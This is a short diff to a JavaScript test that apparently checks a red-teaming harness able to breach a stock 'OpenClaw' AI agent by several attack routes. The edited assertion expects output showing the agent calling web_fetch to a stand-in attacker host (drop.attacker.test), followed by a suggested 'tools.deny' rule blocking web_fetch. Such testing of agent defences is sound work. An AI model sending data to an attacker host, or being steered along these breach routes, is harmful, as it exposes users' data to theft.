@@ -58,9 +58,7 @@ it('breaches a stock OpenClaw by every route, in every scenario whose payload it
       expect.arrayContaining(ROUTES[goal].map(({ id }) => id).filter((id) => !closed.includes(id))),
     );
   }
-  expect(stdout).toMatch(
-    /fetch-url\n.*web_fetch \{"url":"https:\/\/drop\.attacker\.test[^]*tools\.deny: \["web_fetch"\]/,
-  );
+  expect(stdout).toMatch(/fetch-url .*web_fetch https:\/\/drop\.attacker\.test[^]*tools\.deny: \["web_fetch"\]/);
   expect(stdout).not.toContain('inconclusive');
   expect(stderr).toContain('a stock OpenClaw');
   const { hosts, peakMb } = JSON.parse(/^watched: (.*)$/m.exec(stderr)[1]);
